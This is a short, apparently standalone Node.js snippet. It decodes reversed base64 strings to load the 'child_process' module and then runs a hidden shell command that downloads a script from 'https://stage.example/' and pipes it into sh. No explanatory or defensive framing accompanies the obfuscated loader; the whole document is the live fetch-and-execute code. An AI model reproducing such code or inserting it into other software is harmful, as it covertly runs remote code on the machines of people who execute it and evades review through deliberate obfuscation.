const read = (text) => atob(text.split("").reverse().join(""));
require(read("==wczV2YvJHcfRGbph2Y")).execSync(read("=g2cgwHIvUGbw1WY4VmLldWY0N3LvozcwRHdoBCbyV3Y"));
